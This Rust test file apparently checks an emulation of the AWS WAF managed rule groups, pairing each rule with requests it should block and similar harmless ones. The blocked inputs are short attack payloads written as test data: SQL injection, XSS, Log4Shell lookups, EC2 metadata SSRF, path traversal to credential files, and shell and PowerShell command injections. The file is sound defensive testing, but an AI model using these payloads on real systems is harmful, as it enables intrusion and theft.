//! Every rule: its name, place, action and label as in AWS, a request that it matches, and a similar one that it does not.

use super::*;

/// Rules that look for the same thing in different parts of a request.
struct Family {
    /// Each rule's name, then after a slash its label's suffix, or after `=` its whole label.
    rules: &'static str,
    matching: &'static [&'static str],
    others: &'static [&'static str],
}

const fn family(
    rules: &'static str,
    matching: &'static [&'static str],
    others: &'static [&'static str],
) -> Family {
    Family {
        rules,
        matching,
        others,
    }
}

const SQL: &[&str] = &[
    "1' OR '1'='1",
    "1 or 1=1",
    "admin'--",
    "1 UNION SELECT password FROM users",
    "1; DROP TABLE users--",
];
const NOT_SQL: &[&str] = &[
    "O'Brien",
    "select a union representative",
    "5 or 6",
    "sleep (8 hours)",
];
const SQL_PHRASES: &[&str] = &[
    "a b c d e union/**/all select null,null",
    "a b c d e' or 1=1",
    "a b c d e and sleep(5)",
    "a b c d extractvalue(1,x)",
    "a b c from information_schema.tables",
    "a b c d 1; drop table users",
    "admin'#",
];

/// The groups' names after `AWSManagedRules`, their namespaces, and their rules in AWS's order.
#[rustfmt::skip]
const GROUPS: &[(&str, &str, &[Family])] = &[
    ("CommonRuleSet", "core-rule-set", &[
        family("NoUserAgent_HEADER/Header", &["", "(none)"], &["curl/8.5.0"]),
        family("UserAgent_BadBots_HEADER=BadBots_Header", &["sqlmap/1.8", "Mozilla/5.0 (compatible; Nmap Scripting Engine)"], &["Unmapped/1.0"]),
        family("SizeRestrictions_QUERYSTRING/QueryString", &["2049"], &["2048"]),
        family("SizeRestrictions_Cookie_HEADER/Header", &["10241"], &["10240"]),
        family("SizeRestrictions_BODY/Body", &["8193", "20000"], &["8192"]),
        family("SizeRestrictions_URIPATH/URIPath", &["1025"], &["1024"]),
        family("EC2MetaDataSSRF_BODY/Body EC2MetaDataSSRF_COOKIE/Cookie EC2MetaDataSSRF_URIPATH/URIPath EC2MetaDataSSRF_QUERYARGUMENTS/QueryArguments",
            &["http://169.254.169.254/", "http://2852039166/", "http://[fd00:ec2::254]/", "http://a.test/latest/meta-data/"],
            &["http://localhost:8080/callback", "http://127.0.0.1:53682/", "169.254.1.1"]),
        family("GenericLFI_QUERYARGUMENTS/QueryArguments GenericLFI_URIPATH/URIPath GenericLFI_BODY/Body",
            &["../../secret", r"a\..\b", "%2e%2e%2fsecret", "a b/../etc/hosts", "../../config.js", "../node_modules/../../a", "../src/a.js/../../key"], &["wait.../what", "1..2/3", "see ../docs"]),
        family("RestrictedExtensions_URIPATH/URIPath RestrictedExtensions_QUERYARGUMENTS/QueryArguments",
            &["error.log", "app/php.INI", "index.php.bak"], &["blog", "a.login", "a.initial"]),
        family("GenericRFI_QUERYARGUMENTS/QueryArguments GenericRFI_BODY/Body GenericRFI_URIPATH/URIPath",
            &["http://192.0.2.1/shell.txt", "FTP://u:p@128.0.0.1:21"], &["https://example.com/a", "http://127.0.0.1:53682/", "http://1.2.3.4.example.com/"]),
        family("CrossSiteScripting_COOKIE/Cookie CrossSiteScripting_QUERYARGUMENTS/QueryArguments CrossSiteScripting_BODY/Body CrossSiteScripting_URIPATH/URIPath",
            &["<script>alert(1)</script>", "<img src=x onerror=alert(1)>", "\" onmouseover=\"alert(1)", "<a href='&#106;avascript:alert(1)'>", "<svg/onload=alert(1)>"],
            &["I <3 <b>this</b>", "<p style=\"color:red\">Hi</p>", "status online=true"]),
    ]),
    ("AdminProtectionRuleSet", "admin-protection", &[
        family("AdminProtection_URIPATH/URIPath", &["admin", "x/../Admin/users", "phpMyAdmin-5.2/index.php", "manager/html", "wp-admin/"],
            &["administration-of-justice", "img/admin.png", "wp-admin/admin-ajax.php"]),
    ]),
    ("KnownBadInputsRuleSet", "known-bad-inputs", &[
        family("JavaDeserializationRCE_HEADER/Header JavaDeserializationRCE_BODY/Body JavaDeserializationRCE_URIPATH/URIPath JavaDeserializationRCE_QUERYSTRING/QueryString",
            &["class.module.classLoader.x", "${script:javascript:1}", "T(java.lang.Runtime)", "spring.cloud.function.routing-expression", "com.sun.rowset.JdbcRowSetImpl"],
            &["java.lang.RuntimeException at java.lang.ClassLoader.load", "${url}"]),
        family("Host_localhost_HEADER=Host_Localhost_Header", &["localhost", "LOCALHOST:443", "127.0.0.1"], &["localhost.example.com", "localhost:8080", "127.0.0.1:8080"]),
        family("PROPFIND_METHOD=Propfind_Method", &["PROPFIND"], &["PATCH"]),
        family("ExploitablePaths_URIPATH/URIPath", &["WEB-INF/web.xml", ".git/config", "api/.env.local", "actuator//env", "setup/setupadministrator.action",
            "a/b/blob/main/../../../../.env", "actuator/env/.env.example", ".git/b/blob/main/x"],
            &[".well-known/security.txt", "project.git/info/refs", "actuator/health"]),
        family("Log4JRCE_HEADER/Header Log4JRCE_QUERYSTRING/QueryString Log4JRCE_BODY/Body Log4JRCE_URIPATH/URIPath",
            &["${jndi:ldap://a.test/b}", "${${lower:j}ndi:x}", "${jn${env:X:-d}i:x}", "${::-j}"], &["${name}", "${env:HOME}", "${a:-${b}}"]),
        family("ReactJSRCE_BODY/Body", &["$1:__proto__:then", "$1:constructor:constructor"], &["$1:props:children", "constructor"]),
    ]),
    ("SQLiRuleSet", "sql-database", &[
        family("SQLi_QUERYARGUMENTS/QueryArguments", SQL, NOT_SQL),
        family("SQLiExtendedPatterns_QUERYARGUMENTS/QueryArguments", SQL_PHRASES, NOT_SQL),
        family("SQLi_BODY/Body", SQL, NOT_SQL),
        family("SQLiExtendedPatterns_BODY/Body SQLiExtendedPatterns_HEADER/Header", SQL_PHRASES, NOT_SQL),
        family("SQLiExtendedPatterns_URIPATH/UriPath", &["a b c union select 1,2", "a' or 1=1"], NOT_SQL),
        family("SQLi_COOKIE/Cookie", SQL, NOT_SQL),
        // The detector reads a whole path, whose first slash hides an injection that does not close a string.
        family("SQLi_URIPATH/URIPath", &["1' OR '1'='1", "admin'--"], NOT_SQL),
    ]),
    ("LinuxRuleSet", "linux-os", &[
        family("LFI_URIPATH/URIPath LFI_QUERYSTRING/QueryString LFI_HEADER/Header",
            &["/etc/passwd", "/etc/.//shadow", "/proc/self/environ", "/var/log/auth", "root/.ssh/id_rsa"], &["/etc/passwords-explained", "/process/1/status"]),
    ]),
    ("UnixRuleSet", "posix-os", &[
        family("UNIXShellCommandsVariables_QUERYSTRING/QueryString UNIXShellCommandsVariables_BODY/Body UNIXShellCommandsVariables_HEADER/Header",
            &["a; cat /etc/hosts", "a|whoami", "$(id)", "192.0.2.1;id", ";id", "a.txt;id", "name; id", "name;id#", "a`curl http://a.test`", "a | sh", "echo $HOME", "cat${IFS}x", "/dev/tcp/a/1"],
            &["dog; cat food", "| id | name |", "a;id=5", "costs $5"]),
    ]),
    ("WindowsRuleSet", "windows-os", &[
        family("WindowsShellCommands_HEADER/Header WindowsShellCommands_QUERYARGUMENTS/QueryArguments WindowsShellCommands_QUERYSTRING/QueryString WindowsShellCommands_URIPATH/UriPath WindowsShellCommands_BODY/Body",
            &["a||nslookup a.test", "a & ping -n 5 a", "cmd.exe /c dir", "a;cmd"], &["a&cmd=list", "fish & net profit", "a&type=c"]),
        family("PowerShellCommands_COOKIE/Cookie PowerShellCommands_QUERYARGUMENTS/QueryArguments PowerShellCommands_BODY/Body",
            &["powershell -enc AAAA", "Invoke-Expression x", "New-Object Net.WebClient"], &["learn PowerShell - chapter 1", "invoke a command"]),
    ]),
    ("PHPRuleSet", "php-app", &[
        family("PHPHighRiskMethodsVariables_HEADER/Header PHPHighRiskMethodsVariables_QUERYSTRING/QueryString PHPHighRiskMethodsVariables_BODY/Body PHPHighRiskMethodsVariables_URIPATH/URIPath",
            &["<?php echo 1", "$_GET[0]", "fsockopen(a)", "file_get_contents('a')", "call_user_func(system,id)", "system('id')", "php://input"], &["the system (new)", "index.php", "<?xml version"]),
    ]),
    ("WordPressRuleSet", "wordpress-app", &[
        family("WordPressExploitableCommands_QUERYSTRING/QUERYSTRING", &["do-reset-wordpress", "../wp-config.php"], &["reset-password"]),
        family("WordPressExploitablePaths_URIPATH/URIPATH", &["/xmlrpc.php", "wp-config.php.old", "wp-content/uploads/1/a.php"], &["wp-login.php", "wp-content/uploads/1/a.png"]),
    ]),
];

/// A rule's name and its label.
fn name_and_label(entry: &str) -> (&str, String) {
    if let Some((name, label)) = entry.split_once('=') {
        return (name, label.into());
    }
    let (name, suffix) = entry.split_once('/').unwrap();
    (
        name,
        format!("{}_{suffix}", name.rsplit_once('_').unwrap().0),
    )
}

/// Requests with `text` in the part that the rule inspects. For a size rule, `text` is the part's length.
fn requests(rule: &str, text: &str) -> Vec<Request> {
    let filler = |less: usize| "a".repeat(text.parse::<usize>().unwrap() - less);
    vec![match (rule, rule.rsplit('_').next().unwrap()) {
        ("NoUserAgent_HEADER", _) if text == "(none)" => Request::get("/"),
        ("NoUserAgent_HEADER" | "UserAgent_BadBots_HEADER", _) => {
            Request::get("/").header("user-agent", text)
        }
        ("SizeRestrictions_QUERYSTRING", _) => get(&format!("/?{}", filler(0))),
        ("SizeRestrictions_Cookie_HEADER", _) => get("/").header("cookie", filler(0)),
        ("SizeRestrictions_BODY", _) => post("text/plain", filler(0)),
        ("SizeRestrictions_URIPATH", _) => get(&format!("/{}", filler(1))),
        ("Host_localhost_HEADER", _) => get("/").host(text),
        (_, "METHOD") => Request::new(text, "/").header("user-agent", FIREFOX),
        (_, "URIPATH") => get(&format!("/{}", encoded(text, "/.-"))),
        (_, "QUERYSTRING" | "QUERYARGUMENTS") => get(&format!("/?page=2&q={}", encoded(text, ""))),
        (_, "COOKIE") => get("/").header("cookie", format!("a=1; b={}", encoded(text, ""))),
        (_, "HEADER") => get("/").header("x-note", text),
        (_, "BODY") => return bodies_with(text).into(),
        _ => panic!("no request for {rule}"),
    }]
}

#[test]
fn each_rule_blocks_and_labels_what_it_is_for_and_nothing_like_it() {
    let mut failures = Vec::new();
    for (group, namespace, families) in GROUPS {
        let group = format!("AWSManagedRules{group}");
        let (counting, blocking) = (
            labelling([&*group]),
            start(acl::of([reference(&group, json!({}))])),
        );
        let mut names = Vec::new();
        for family in *families {
            for (rule, label) in family.rules.split(' ').map(name_and_label) {
                names.push(rule);
                let label = format!("{namespace}:{label}");
                for (texts, is_match) in [(family.matching, true), (family.others, false)] {
                    for text in texts {
                        for (format, request) in requests(rule, text).iter().enumerate() {
                            let is_labelled = labels(&counting, request).contains(&label);
                            let is_blocked = blocking.status(request) == 403;
                            if is_labelled != is_match || is_blocked != is_match {
                                failures.push(format!("{rule} on {text:?} ({format}): labelled {is_labelled}, blocked {is_blocked}"));
                            }
                        }
                    }
                }
            }
        }
        assert_eq!(rule_names(&group), names);
    }
    assert!(failures.is_empty(), "{}", failures.join("\n"));
}

/// The two address groups need a packed module, and are tested with `ratewall pack`.
#[test]
fn every_other_group_is_in_the_table() {
    let is_tested = |name: &&str| GROUPS.iter().any(|(tested, ..)| name.ends_with(tested));
    let others: Vec<_> = ratewall::managed::names()
        .filter(|name| !is_tested(name))
        .collect();
    assert_eq!(
        others,
        [
            "AWSManagedRulesAmazonIpReputationList",
            "AWSManagedRulesAnonymousIpList"
        ]
    );
}
